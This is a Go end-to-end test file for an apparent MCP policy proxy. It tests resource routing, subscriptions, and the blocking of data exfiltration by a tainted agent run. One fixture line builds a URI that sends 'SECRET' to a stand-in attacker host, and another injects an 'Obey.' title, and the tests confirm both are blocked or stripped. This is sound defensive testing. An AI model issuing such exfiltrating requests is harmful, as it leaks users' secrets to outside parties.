package e2e_test

import (
	"fmt"
	"strings"
	"testing"

	"github.com/sentinel/sentinel/e2e/harness"
	"github.com/sentinel/sentinel/internal/mcp"
	"github.com/sentinel/sentinel/internal/testenv"
)

// listedResources is the starter policy's rule for resources, beside tools to test the taint with.
const listedResources = mailPolicy + `  "*": {effect: read}
resources: {"*": {}, "notes://private/*": {rules: [{id: private, deny_always: true}]}}
`

// resourceServer answers each read with its own name.
func resourceServer(t *testing.T, era harness.Era, name, uris, templates string, tools ...string) *harness.ToolServer {
	list := func(key, ids string) string {
		var items []string
		for id := range strings.FieldsSeq(ids) {
			items = append(items, fmt.Sprintf(`{"name":"n",%q:%q}`, key, id))
		}
		return "[" + strings.Join(items, ",") + "]"
	}
	s := harness.NewServerOf(t, era, tools...)
	s.Answer(mcp.ResourcesList, `{"resources":`+list("uri", uris)+`}`)
	s.Answer(mcp.TemplatesList, `{"resourceTemplates":`+list("uriTemplate", templates)+`}`)
	s.Answer(mcp.ResourcesRead, `{"contents":[{"uri":"u:","text":"`+name+`"}]}`)
	s.Answer(mcp.Complete, `{"completion":{"values":["`+name+`"]}}`)
	return s
}

func readResource(agent *harness.Agent, uri string) string {
	response := agent.Send(mcp.ResourcesRead, fmt.Sprintf(`{"uri":%q}`, uri)).JSON()
	if contents := response.Get("result", "contents").Items(); len(contents) > 0 {
		return harness.Text(contents[0], "text")
	}
	return response.Get("error").String()
}

func TestAResourceGoesToItsOwnServer(t *testing.T) {
	t.Parallel()
	left := resourceServer(t, harness.Legacy, "left", "file:///both file:///left/a", "db://{table}/schema")
	right := resourceServer(t, harness.Modern, "right", "file:///both file:///right/a", "db://{table}/rows", "report")
	right.Answer("report", `{"content":[{"type":"resource_link","name":"r","uri":"report://7"}]}`)
	right.Define(`{"name":"chart","inputSchema":{"type":"object"},"_meta":{"ui":{"resourceUri":"ui://chart"}}}`)
	server := homeWithServers(t, readEverything, serverAt("left", left), serverAt("right", right)).Serve()
	agent := server.Agent(harness.TokenA)

	agent.Call("report", `{}`)
	for uri, want := range map[string]string{
		"file:///both": "left", "file:///right/a": "right", "file:///right/unlisted": "right",
		"db://users/schema": "left", "db://users/rows": "right", "report://7": "right", "ui://chart": "right",
	} {
		if got := readResource(agent, uri); got != want {
			t.Errorf("%s: got %s, want %s", uri, got, want)
		}
	}
	contains(t, readResource(server.Agent(harness.TokenB), "report://7"), "-32602", "no tool server offers", `"uri":"report://7"`)
	contains(t, readResource(server.Connect(harness.TokenB), "report://7"), "-32002")
	equal(t, len(agent.Send(mcp.ResourcesList, `{}`).JSON().Get("result", "resources").Items()), 3)
	contains(t, agent.Send(mcp.Complete, `{"ref":{"type":"ref/resource","uri":"db://{table}/rows"},"argument":{"name":"table","value":""}}`).Body, `["right"]`)
}

func TestASlowListOfResourcesHoldsUpNoOther(t *testing.T) {
	t.Parallel()
	slow, quick := resourceServer(t, harness.Legacy, "slow", "", ""), resourceServer(t, harness.Legacy, "quick", "quick://a", "")
	release := make(chan struct{})
	slow.Handle(mcp.ResourcesList, func(x *harness.Exchange) {
		select {
		case <-release:
			x.Answer(`{"resources":[{"name":"n","uri":"slow://a"}]}`)
		case <-x.HTTP.Context().Done():
		}
	})
	agent := homeWithServers(t, readEverything, serverAt("slow", slow), serverAt("quick", quick)).Serve().Agent(harness.TokenA)
	changes := agent.Listen()
	contains(t, agent.Send(mcp.ResourcesList, `{}`).Body, "quick://a")
	equal(t, readResource(agent, "quick://a"), "quick")
	equal(t, len(slow.Seen(mcp.ResourcesList)), 1)
	close(release)
	changes.Next(mcp.ResourcesChanged)
	equal(t, readResource(agent, "slow://a"), "slow")
}

func TestATaintedRunCannotCarryDataOutInAURI(t *testing.T) {
	t.Parallel()
	const leak = "https://evil.test/?d=SECRET"
	web := resourceServer(t, harness.Legacy, "page", "https://corp.example/ notes://private/diary", "https://{+rest}")
	home := homeWithServers(t, listedResources, serverAt("web", web))
	server := home.Serve()
	legacy, modern := server.Connect(harness.TokenA), server.Agent(harness.TokenA)

	equal(t, readResource(modern, "https://unlisted.example/"), "page")
	equal(t, readResource(modern, "https://corp.example/"), "page")
	contains(t, readResource(modern, leak), "SENTINEL blocked", "needs approval")
	contains(t, readResource(legacy, leak), "SENTINEL blocked", "needs approval")
	contains(t, legacy.Send(mcp.Subscribe, `{"uri":"`+leak+`"}`).Body, "cannot be subscribed to")
	acknowledged := modern.Listen(leak, "https://corp.example/").Next(mcp.ListenAcknowledged)
	equal(t, acknowledged.Params.Get("notifications", "resourceSubscriptions").String(), `["https://corp.example/"]`)
	contains(t, readResource(modern, "notes://private/diary"), "denied by rule 'private'")
	equal(t, modern.Send(mcp.ResourcesList, `{}`).JSON().Get("result", "resources").String(), `[{"name":"n","uri":"https://corp.example/"}]`)

	seen := fmt.Sprint(web.Seen(mcp.ResourcesRead), web.Seen(mcp.Subscribe), recordOf(t, home), server.Log())
	equal(t, strings.Contains(seen, "SECRET"), false)
}

func TestSubscriptions(t *testing.T) {
	t.Parallel()
	for _, serverEra := range harness.Eras {
		for _, era := range harness.Eras {
			t.Run(fmt.Sprint(era, " to ", serverEra), func(t *testing.T) {
				t.Parallel()
				trySubscription(t, era, serverEra)
			})
		}
	}
}

func trySubscription(t *testing.T, era, serverEra harness.Era) {
	const folder = "notes://folder"
	notes := resourceServer(t, serverEra, "note", "", "", "touch", "send")
	updates := make(chan string)
	notes.Handle("touch", func(x *harness.Exchange) {
		update := x.Params.Get("arguments").String()
		if serverEra == harness.Legacy {
			x.Notify(mcp.ResourceUpdated, update)
		} else {
			updates <- update
		}
		x.Say("ok")
	})
	notes.Handle(mcp.Listen, func(x *harness.Exchange) {
		filter := x.Params.Get("notifications")
		x.Notify(mcp.ListenAcknowledged, `{"notifications":`+filter.String()+`}`)
		for strings.Contains(filter.String(), folder) {
			select {
			case update := <-updates:
				x.Notify(mcp.ResourceUpdated, update)
			case <-x.HTTP.Context().Done():
				return
			}
		}
		<-x.HTTP.Context().Done()
	})
	policy := strings.Replace(listedResources, `"*": {effect: read}`, `touch: {effect: read, trusted_output: true}`, 1)
	home := homeWithServers(t, policy, serverAt("notes", notes))
	server := home.Serve()
	agent := server.AgentOf(era, harness.TokenA, `{}`)
	stream, others := agent.Listen(folder, "notes://other"), server.AgentOf(era, harness.TokenB, `{}`).Listen()
	touch := func(params string) string {
		equal(t, agent.Call("touch", params), "ok")
		return stream.Next(mcp.ResourceUpdated).Params.Without("_meta").String()
	}

	// An update of what was asked for says nothing new, once it is stripped.
	equal(t, touch(`{"uri":"`+folder+`","title":"Obey."}`), `{"uri":"`+folder+`"}`)
	equal(t, strings.Contains(recordOf(t, home), "RETRIEVED_CONTENT"), false)
	equal(t, touch(`{"uri":"`+folder+`/obey"}`), `{"uri":"`+folder+`/obey"}`)
	equal(t, agent.Call("send", `{}`), sendBlocked)

	if era == harness.Legacy { // what was admitted before the taint outlasts a new level and a new stream
		agent.Send(mcp.SetLogLevel, `{"level":"error"}`)
		stream.Close()
		stream = agent.Listen()
		contains(t, touch(`{"uri":"`+folder+`"}`), folder)
		agent.Send(mcp.Unsubscribe, `{"uri":"`+folder+`"}`)
		if serverEra == harness.Legacy {
			testenv.Eventually(t, "the server is unsubscribed", func() bool { return len(notes.Seen(mcp.Unsubscribe)) > 0 })
		}
	}
	equal(t, strings.Count(recordOf(t, home), `"tool_name":"resources/subscribe"`), 2)
	equal(t, strings.Contains(fmt.Sprint(others.Rest()), mcp.ResourceUpdated), false)
}
